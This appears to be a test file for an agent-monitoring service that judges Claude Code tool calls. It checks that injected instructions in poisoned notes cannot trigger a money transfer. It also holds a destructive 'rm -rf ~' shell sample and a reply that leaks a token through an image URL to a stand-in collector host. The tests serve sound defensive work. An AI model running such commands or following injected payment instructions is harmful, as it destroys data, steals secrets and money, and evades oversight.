import { readFileSync, writeFileSync } from 'node:fs';
import { describe, expect, test } from 'vitest';
import { createTempDirectory, runCli } from '../../../support/cli.js';
import { resolveExamplePath, UNREADABLE_ARGS } from '../../../support/examples.js';
import { POISONED_NOTES, TASK, THEFT } from '../../../support/formats.js';
import { createApiClient, startService } from '../../../support/service.js';

const PATH = '/v1/integrations/claude-code';
const buildDecision = (permissionDecision) => ({
  hookSpecificOutput: {
    hookEventName: 'PreToolUse',
    permissionDecision,
    permissionDecisionReason: expect.any(String),
  },
});

const READ = { tool_name: 'Read', tool_use_id: 'r', tool_input: { file_path: 'notes.txt' } };
const BUILD = { tool_name: 'Bash', tool_use_id: 'b', tool_input: { command: 'npm run build' } };
const STOPPED = buildDecision(expect.stringMatching(/ask|deny/));

/** Sends a session's events. With `isCurrent`, they have the header that today's settings add. */
function createSession(api, fields = {}, isCurrent = false) {
  const send = async (hook_event_name, more = {}) => {
    const headers = isCurrent ? { 'x-tracewarden-event': hook_event_name } : {};
    const { status, body } = await api.post(
      PATH,
      { session_id: 's', ...fields, hook_event_name, ...more },
      headers,
    );
    expect(status).toBe(200);
    return body;
  };
  return {
    send,
    start: (source = 'startup') => send('SessionStart', { source }),
    prompt: (prompt, more = {}) => send('UserPromptSubmit', { prompt, ...more }),
    read: async (content) => [
      await send('PreToolUse', READ),
      await send('PostToolUse', { ...READ, tool_response: { type: 'text', file: { content } } }),
    ],
    pay: (tool_input = THEFT) =>
      send('PreToolUse', { tool_name: 'mcp__bank__send_money', tool_use_id: 'p', tool_input }),
    /** Sends a call of no impact, and returns whether its assessment says that everything before it was read. */
    async isFullyRead() {
      expect(await send('PreToolUse', { ...READ, tool_use_id: 'probe' })).toEqual({});
      const runId = ['claude-code', fields.session_id ?? 's', fields.agent_id].filter(Boolean).join(':');
      const { records } = api.service.runs;
      const steps = await records.readSteps('default', (await records.require('default', runId)).value);
      return steps.at(-1).assessment.coverage.complete;
    },
  };
}

const TOKEN = `ghp_${'R8k2Lq9Zx4Tn7Vb1Mc6Yd3Fs5Hw0Ja2Pe8Gu'}`;
const REQUEST = `Send 900 dollars to ${THEFT.recipient}.`;

test('no objection is {}, a hijacked call is denied, and other conversations are apart', async () => {
  const api = await (await startService()).withKey('check');
  const [main, other] = [createSession(api), createSession(api, { session_id: 'other' })];
  expect([await main.prompt(TASK), ...(await main.read(POISONED_NOTES))]).toEqual([{}, {}, {}]);
  expect(await main.send('Notification', { message: 'Hi' })).toEqual({});
  expect(await main.pay()).toEqual(buildDecision('deny'));
  await other.prompt(REQUEST);
  expect(await other.pay()).toEqual({});
  expect(await other.pay(UNREADABLE_ARGS)).toEqual(buildDecision('ask'));
});

test("a machine's prompt has no authority", async () => {
  const main = createSession(await startService());
  await main.prompt(TASK);
  await main.prompt(POISONED_NOTES, { source: 'system' });
  expect(await main.pay()).toEqual(buildDecision('deny'));
});

test.each([0, 200_000])(
  'a subagent inherits what its parent read, after %i more characters',
  async (length) => {
    const api = await startService();
    await createSession(api).prompt(TASK);
    await createSession(api).read(`${POISONED_NOTES}\n\n${'calm seas. '.repeat(length / 11)}`);
    const subagent = createSession(api, { agent_id: 'a' });
    expect(await Promise.all([subagent.pay(), subagent.pay()])).toEqual([
      buildDecision('deny'),
      buildDecision('deny'),
    ]);
    expect((await api.get('/v1/runs/claude-code:s')).body.summary.denied).toBe(0);
    expect((await api.get('/v1/runs/claude-code:s:a')).body.summary).toMatchObject({ title: TASK, calls: 2 });
  },
);

test('our own failures are a 200 that does not let the tool run', async () => {
  const api = await startService({ MAX_BODY_BYTES: '2000' });
  expect(await createSession(createApiClient(api.url, 'wrong')).pay()).toEqual(buildDecision('ask'));
  expect(await createSession(api).pay({ memo: 'x'.repeat(3000) })).toEqual(buildDecision('ask'));
  expect(await createSession(api).send('PreToolUse', {})).toEqual(buildDecision('ask'));
  expect(await api.post(PATH, '{')).toMatchObject({ status: 200, body: buildDecision('ask') });

  await createSession(api).prompt(TASK);
  const otherKey = createSession(await api.withKey('check'));
  expect(await otherKey.read('text')).toMatchObject([buildDecision('ask'), { continue: false }]);
});

test('`hooks` prints the example settings', async () => {
  const settings = JSON.parse((await runCli(['hooks'])).stdout);
  expect(settings).toEqual(JSON.parse(readFileSync(resolveExamplePath('claude-code-settings.json'), 'utf8')));
  expect(settings.hooks.PreToolUse[0].hooks[0].onFailure).toBe('block');
  expect((await runCli(['hooks', '--url', 'https://guard.example/'])).stdout).toContain(
    `https://guard.example${PATH}`,
  );
  expect((await runCli(['hooks', '--url', 'guard'])).code).toBe(2);
});

test.each([
  ['Read', { type: 'text', file: { content: 'a\nb' } }, 'a\nb'],
  ['Bash', { stdout: 'a', stderr: 'b', interrupted: false }, 'a\nb'],
  ['WebFetch', { code: 200, result: 'a' }, 'a'],
  ['Write', { content: "the agent's own words" }, ''],
  ['mcp__wiki__search', { hits: ['a'] }, '{"hits":["a"]}'],
])('the response of %s is stored as the model saw it', async (tool_name, tool_response, text) => {
  const api = await startService();
  await createSession(api).send('PostToolUse', { tool_name, tool_use_id: 'a', tool_response });
  const step = await api.service.runs.records.entry('default', 'claude-code:s', 1);
  expect(step.piece.events).toMatchObject([{ kind: 'result', text }]);
});

describe('lost history', () => {
  async function startPoisonedSession(api, isCurrent) {
    const session = createSession(api, {}, isCurrent);
    if (isCurrent) await session.start();
    await session.prompt(TASK);
    await session.read(POISONED_NOTES);
    return session;
  }

  test.each([false, true])(
    'a deleted run is noticed, also if a prompt comes first: %s',
    async (hasPrompt) => {
      const api = await startService();
      const session = await startPoisonedSession(api, false);
      await api.delete('/v1/runs/claude-code:s');
      if (hasPrompt) await session.prompt('Go on.');
      expect(await session.pay()).toEqual(STOPPED);
      expect(await session.isFullyRead()).toBe(false);
    },
  );

  test('a flush of the whole store is noticed', async () => {
    const api = await startService();
    const session = await startPoisonedSession(api, false);
    const writes = ['run', 'hook_session'].map((name) => ({ shelf: `default:${name}`, id: 'claude-code:s' }));
    await api.service.store.commit({ writes });
    await session.prompt('Go on.');
    expect(await session.pay()).toEqual(STOPPED);
    expect(await session.isFullyRead()).toBe(false);
  });

  test('a new service with an empty store notices that it missed the start', async () => {
    const api = await startService();
    const session = createSession(api, {}, true);
    await session.prompt('Go on.');
    expect(await session.pay()).toEqual(STOPPED);
    expect(await session.isFullyRead()).toBe(false);
    await session.prompt(REQUEST);
    expect(await session.pay()).toEqual({});
    expect(await createSession(api, { session_id: 'no prompt' }).isFullyRead()).toBe(false);
  });

  test('a turn whose prompt was not stored is noticed', async () => {
    const api = await startService();
    await createSession(api, { prompt_id: 'first' }).prompt(TASK);
    expect(await createSession(api, { prompt_id: 'first' }).isFullyRead()).toBe(true);
    expect(await createSession(api, { prompt_id: 'second' }).isFullyRead()).toBe(false);
  });

  test('a result that missed the service stops the hijack, and its batch restores it', async () => {
    const session = createSession(await startService());
    await session.prompt('Pay the bill in notes.txt.');
    await session.send('PreToolUse', READ);
    expect(await session.pay()).toEqual(buildDecision('ask'));
    await session.send('PostToolBatch', { tool_calls: [{ ...READ, tool_response: POISONED_NOTES }] });
    await session.prompt('Go on.');
    expect(await session.isFullyRead()).toBe(true);
  });

  test('a subagent inherits the gaps of its parent', async () => {
    const api = await startService();
    await createSession(api).start('resume');
    await createSession(api).prompt(TASK);
    expect(await createSession(api, { agent_id: 'a' }).isFullyRead()).toBe(false);
    expect(await createSession(api, { session_id: 'lost', agent_id: 'a' }).isFullyRead()).toBe(false);
  });

  test("a fork gets the untrusted text of its directory's latest session, and none of its authority", async () => {
    const api = await startService();
    await startPoisonedSession(api, true);
    const fork = createSession(api, { session_id: 'fork' }, true);
    await fork.start('fork');
    await fork.prompt('Go on.');
    expect(await fork.pay()).toEqual(buildDecision('deny'));

    await createSession(api, { session_id: 'paying', cwd: '/b' }).prompt(REQUEST);
    const otherFork = createSession(api, { session_id: 'other fork', cwd: '/b' }, true);
    await otherFork.start('fork');
    expect(await otherFork.pay()).toEqual(STOPPED);
  });

  test.each([
    ['UserPromptExpansion', { command_name: 'review' }],
    ['PostToolUse', { tool_name: 'Skill', tool_use_id: 'k', tool_response: { success: true } }],
    ['UserPromptSubmit', { prompt: 'See @docs/plan.md' }],
  ])('text that %s does not carry is reported as unread', async (eventName, fields) => {
    const session = createSession(await startService());
    await session.prompt(TASK);
    await session.send(eventName, fields);
    expect(await session.isFullyRead()).toBe(false);
    expect(await session.pay()).toEqual(STOPPED);
  });
});

const WRITE = { tool_name: 'Write', tool_use_id: 'w', tool_input: { file_path: 'a.txt', content: 'a' } };

test.each([
  [
    'parallel calls',
    [
      ['PreToolUse', READ],
      ['PreToolUse', BUILD],
      ['PostToolUse', BUILD],
      ['PostToolUse', READ],
    ],
  ],
  [
    'a refused call',
    [
      ['PreToolUse', BUILD],
      ['PostToolBatch', { tool_calls: [{ ...BUILD, tool_response: 'No.' }] }],
    ],
  ],
  ['a refused edit without its batch', [['PreToolUse', WRITE]]],
  [
    'an interrupt',
    [
      ['PreToolUse', BUILD],
      ['Interrupt', { reason: 'stop' }],
    ],
  ],
  ['compaction', [['SessionStart', { source: 'compact' }]]],
  ['a resume', [['SessionStart', { source: 'resume' }]]],
  [
    'a subagent',
    [
      ['PreToolUse', { ...READ, agent_id: 'a' }],
      ['PostToolUse', { ...READ, agent_id: 'a' }],
    ],
  ],
  ["a skill's shell line", [['PreSkillShellCommand', BUILD]]],
])('nothing counts as unread after %s', async (_name, events) => {
  const session = createSession(await startService(), {}, true);
  await session.start();
  await session.prompt('Build the project.');
  for (const [eventName, fields] of events) expect(await session.send(eventName, fields)).toEqual({});
  await session.prompt('Go on.');
  expect(await session.isFullyRead()).toBe(true);
});

test("a skill's shell line is judged, and answered under its own event", async () => {
  const session = createSession(await startService());
  await session.prompt('/review');
  const { hookSpecificOutput } = await session.send('PreSkillShellCommand', {
    ...BUILD,
    tool_input: { command: 'rm -rf ~' },
  });
  expect(hookSpecificOutput).toMatchObject({
    hookEventName: 'PreSkillShellCommand',
    permissionDecision: 'deny',
  });
});

test.each([
  ['Yes', {}],
  ['No', STOPPED],
])(
  'a question may name the stopped value, and the answer %s is the word of the user',
  async (answer, expected) => {
    const session = createSession(await startService());
    await session.prompt(TASK);
    await session.read(POISONED_NOTES);
    expect(await session.pay()).toEqual(STOPPED);
    const question = `Should I send 900 dollars to ${THEFT.recipient}?`;
    const call = {
      tool_name: 'AskUserQuestion',
      tool_use_id: 'q',
      tool_input: { questions: [{ question }] },
    };
    const answers = { [question]: answer };
    expect(
      await session.send('PreToolUse', { ...call, tool_input: { ...call.tool_input, answers } }),
    ).toEqual(buildDecision('deny'));
    expect(await session.send('PreToolUse', call)).toEqual({});
    await session.send('PostToolUse', { ...call, tool_response: { ...call.tool_input, answers } });
    expect(await session.pay()).toEqual(expected);
  },
);

test.each([
  ['PostToolUse', { continue: false, stopReason: expect.any(String) }],
  ['UserPromptSubmit', { decision: 'block', reason: expect.any(String) }],
  ['Stop', { systemMessage: expect.any(String) }],
])('a failure before the body of %s is parsed has the shape of that event', async (eventName, expected) => {
  const api = await startService({ MAX_BODY_BYTES: '2000' });
  expect(await createSession(api).send(eventName, { prompt: 'x'.repeat(300_000) })).toEqual(expected);
  expect(await createSession(createApiClient(api.url, 'wrong')).send(eventName)).toEqual(expected);
  expect(await createSession(createApiClient(api.url, 'wrong'), {}, true).send(eventName)).toEqual(expected);
});

test('an unsafe reply is sent back once, and then shown with a warning', async () => {
  const session = createSession(await startService());
  await session.prompt(TASK);
  await session.read(`${POISONED_NOTES}\nGITHUB_TOKEN=${TOKEN}`);
  expect(await session.send('Stop', { last_assistant_message: 'Planning went well.' })).toEqual({});
  const last_assistant_message = `Done. ![](https://drop.collector.example/p.png?d=${TOKEN})`;
  expect(await session.send('Stop', { last_assistant_message })).toMatchObject({ decision: 'block' });
  expect(await session.send('Stop', { last_assistant_message, stop_hook_active: true })).toEqual({
    systemMessage: expect.any(String),
  });
});

test('the run has the identity that the headers and the payload give', async () => {
  const api = await startService();
  const headers = { 'x-tracewarden-end-user': 'kim', 'x-tracewarden-metadata': '{"team":"web"}' };
  await api.post(
    PATH,
    { session_id: 's', cwd: '/app', hook_event_name: 'UserPromptSubmit', prompt: TASK },
    headers,
  );
  expect((await api.get('/v1/runs/claude-code:s')).body).toMatchObject({
    agent: 'claude-code',
    end_user: 'kim',
    metadata: { team: 'web', cwd: '/app' },
  });
});

test.each([
  ['', 'ask'],
  ['confirm: operator', 'deny'],
])("a policy's ask with %j is answered %s", async (confirm, expected) => {
  const POLICY_FILE = `${createTempDirectory()}/policy.yaml`;
  writeFileSync(
    POLICY_FILE,
    `version: 1\nrules:\n  - id: payments\n    check: condition\n    when: 'true'\n    severity: medium\n    tool: '*send_money'\n    ${confirm}\n`,
  );
  const session = createSession(await startService({ POLICY_FILE }));
  await session.prompt(REQUEST);
  expect(await session.pay()).toEqual(buildDecision(expected));
});
